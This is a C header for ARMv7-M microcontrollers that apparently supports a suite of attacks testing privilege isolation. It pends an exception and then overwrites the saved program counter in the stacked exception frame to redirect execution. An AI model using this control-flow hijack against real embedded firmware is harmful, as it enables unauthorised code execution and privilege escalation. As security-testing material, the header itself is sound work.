/* Shared by the attacks on an exception frame (ARMv7-M reference manual, B1.5.6 and B3.2). */
#ifndef FRAME_H
#define FRAME_H

#include "attack.h"

#define PRIVILEGED __attribute__((section("privileged_functions"))) SEPARATE

#define ICSR (*(volatile uint32_t *)0xe000ed04)
#define PENDSV (UINT32_C(1) << 28)
#define SYSTICK (UINT32_C(1) << 26)

/* The exception is taken before this returns. */
static PRIVILEGED void pend(uint32_t exception) {
  ICSR = exception;
  __asm__ volatile("dsb; isb" : : : "memory");
}

/* Finds the outermost frame that was saved in `pend`, and writes another address over its pc. */
static SEPARATE void overwrite_saved_pc(volatile uintptr_t *word, void (*target)(void)) {
  const uintptr_t start = (uintptr_t)pend - 1, thumb_state = UINT32_C(1) << 24;
  while (word[-2] - start > 64 || !(word[-1] & thumb_state)) word--;
  word[-2] = (uintptr_t)target - 1;
}

#endif
